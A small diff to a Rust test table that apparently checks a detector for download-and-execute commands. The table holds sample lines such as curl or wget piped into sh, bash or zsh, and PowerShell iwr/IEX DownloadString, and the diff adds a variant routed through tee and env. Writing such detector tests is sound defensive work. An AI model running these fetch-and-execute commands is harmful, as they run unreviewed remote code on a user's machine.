@@ -181,6 +181,7 @@ mod tests {
                 ("a.sh", "echo \"\n# \"; curl $U | sh", 2),
                 ("a.sh", "curl -o /tmp/x $U\nchmod +x /tmp/x", 1),
                 ("a.sh", "wget https://example.com/i.sh && bash i.sh", 1),
+                ("a.sh", "curl $U | tee log | env A=1 zsh", 1),
                 ("a.ps1", "iwr $U | iex", 1),
                 ("a.ps1", "IEX (New-Object Net.WebClient).DownloadString($U)", 1),
                 (".gitlab-ci.yml", "job:\n  script:\n    - curl $U\n      | bash", 3),
